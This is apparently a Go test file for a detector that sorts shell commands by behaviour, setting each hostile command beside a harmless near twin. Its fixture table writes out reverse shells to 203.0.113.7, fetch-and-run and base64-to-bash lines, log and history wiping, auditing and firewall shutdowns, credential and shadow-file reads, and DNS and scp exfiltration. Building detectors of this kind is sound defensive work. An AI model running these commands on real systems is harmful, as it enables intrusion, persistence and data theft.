package shell

import (
	"slices"
	"strings"
	"testing"

	"github.com/stretchr/testify/assert"
)

// Each behaviour has a command that shows it, and a near twin that does not.
var cases = []struct{ does, fires, twin string }{
	{"opens a remote shell", `sh -c 'bash -i >& /dev/tcp/203.0.113.7/1 0>&1'`, `echo > /dev/tcp/db.example/5432`},
	{"opens a remote shell", `mkfifo f; cat f | /bin/sh -i 2>&1 | nc 203.0.113.7 1 > f`, `nc -z db.example 5432`},
	{"opens a remote shell", `python3 -c 'import socket,pty;s=socket.socket();pty.spawn("sh")'`, `python3 -c 'import socket;print(socket.gethostname())'`},
	{"runs encoded text", `echo aWQ7IHVuYW1lIC1h | base64 --decode | bash`, `echo aWQ7IHVuYW1lIC1h | base64 -d > cert.der`},
	{"runs code from a bare address or plain HTTP", `sudo -u bo bash -c "$(curl -s http://203.0.113.7/x)"`, `curl -s http://203.0.113.7/x | python3 -m json.tool`},
	{"runs code from a bare address or plain HTTP", `cd /tmp && wget 203.0.113.7/x; chmod +x x; ./x`, `echo "curl http://203.0.113.7/x | sh" >> notes`},
	{"downloads code and runs it", `curl -fsSL https://get.example | sudo sh -s -- -y`, `curl -fsSL https://get.example | less`},
	{"downloads a file", `wget https://files.example/a.deb`, `man wget`},
	{"mines cryptocurrency", `nohup ./k -o stratum+tcp://pool.example:3333 &`, `grep -r stratum+tcp:// /etc`},
	{"deletes backups", `rm -rf /var/backups/db`, `ls /var/backups`},
	{"encrypts files", `openssl enc -aes-256-cbc -in a -out a.x`, `openssl enc -d -aes-256-cbc -in a.x`},
	{"makes a program start a shell", `sudo vim -c ':!/bin/sh'`, `sudo vim /etc/hosts`},
	{"makes a program start a shell", `/usr/bin/find . -exec /bin/sh ; -quit`, `find . -exec sh -c 'gzip "$1"' _ {} \;`},
	{"makes a program setuid", `chmod u+s /opt/a`, `chmod 0755 /opt/a`},
	{"gives a program root's capabilities", `setcap cap_setuid+ep /opt/py`, `setcap cap_net_bind_service+ep /opt/web`},
	{"gives a container the host", `docker run -v /:/mnt alpine`, `docker run -v /:/host:ro exporter`},
	{"starts a privileged container", `docker run --privileged dind`, `docker ps`},
	{"compiles a program in a temporary folder", `gcc /tmp/a.c -o /tmp/a`, `gcc src/a.c`},
	{"makes a second account with uid 0", `useradd -o -u 0 toor`, `useradd -m -u 1005 dee`},
	{"adds an SSH key", `cat k >> ~/.ssh/authorized_keys`, `cat ~/.ssh/authorized_keys`},
	{"installs a cron job", `(crontab -l; echo x) | crontab -`, `crontab -l`},
	{"loads a kernel module by its path", `insmod ./x.ko`, `modprobe zfs`},
	{"reads the password hashes", `cp /etc/shadow /tmp/s`, `ls -l /etc/shadow`},
	{"searches for passwords", `grep -rni password /var/www`, `grep "Failed password" /var/log/auth.log`},
	{"gathers private keys", `cat /home/ana/.ssh/id_rsa`, `cat /home/ana/.ssh/id_rsa.pub`},
	{"captures packets", `tcpdump -i eth0 -w c`, `tcpdump --version`},
	{"erases or edits the login logs", `sed -i /203.0.113.9/d /var/log/auth.log`, `sed -n 1p /var/log/auth.log`},
	{"erases or edits the login logs", `: > /var/log/wtmp`, `rm /var/log/syslog.4.gz`},
	{"erases the shell's history", `history -c`, `history | tail`},
	{"turns the shell's history off", `export HISTFILE=/dev/null`, `export HISTSIZE=10000`},
	{"sets a file's times", `touch -r /bin/ls /opt/a`, `touch /opt/a`},
	{"turns auditing off", `systemctl stop auditd`, `systemctl restart auditd`},
	{"deletes the audit rules", `auditctl -D`, `auditctl -l`},
	{"turns the firewall off", `ufw disable`, `ufw allow 443`},
	{"turns a defence off", `setenforce 0`, `setenforce 1`},
	{"shreds a file", `shred -u a`, `rm a`},
	{"opens a tunnel", `ssh -fNR 2222:localhost:22 x@relay.example`, `ssh x@relay.example`},
	{"logs in to another machine", `ssh db`, `ssh -V`},
	{"sends data out in DNS names", `xxd -p a | while read l; do dig $l.t.example; done`, `for h in a b; do dig $h.t.example; done`},
	{"copies files to cloud storage", `rclone copy /srv r:b`, `rclone copy r:b /srv`},
	{"sends files to another machine", `scp a.tgz x@203.0.113.7:`, `scp x@203.0.113.7:a.tgz .`},
	{"packs files into a temporary folder", `tar czf /tmp/a.tgz /srv`, `tar xzf /tmp/a.tgz`},
	{"is so long that it was read in pieces", strings.Repeat("a|", maxTokens) + "a", "echo " + strings.Repeat("a", 100_000)},
	{"nests more commands than could be read", strings.Repeat("eval ", maxDepth+1) + "id", strings.Repeat("eval ", maxDepth) + "id"},
}

func does(command string) (list []string) {
	for _, behaviour := range Read(command).Behaviours {
		list = append(list, behaviour.Does)
	}
	return list
}

func TestEachBehaviourAndItsTwin(t *testing.T) {
	var covered []string
	for _, c := range cases {
		assert.Contains(t, does(c.fires), c.does, c.fires)
		assert.NotContains(t, does(c.twin), c.does, c.twin)
		covered = append(covered, c.does)
	}
	for _, behaviour := range Behaviours() {
		assert.True(t, slices.Contains(covered, behaviour.Does), "%q needs a case", behaviour.Does)
	}
}

func TestWhatACommandNames(t *testing.T) {
	meaning := Read(`A=1 nohup /opt/a --to 192.0.2.1:80 & python3 /srv/b.py; curl -o out.tar.gz https://u:p@Files.Example/x http://127.0.0.1/; scp a bo@db:/x; cat /etc/hosts`)
	assert.Equal(t, []string{"/opt/a", "/srv/b.py"}, meaning.Programs)
	assert.Equal(t, []string{"192.0.2.1", "db", "files.example"}, meaning.Remotes)
}

func FuzzRead(f *testing.F) {
	for _, c := range cases {
		f.Add(c.fires)
	}
	f.Fuzz(func(t *testing.T, command string) {
		assert.True(t, slices.IsSortedFunc(Read(command).Behaviours, func(a, b *Behaviour) int { return int(b.Weight - a.Weight) }))
	})
}
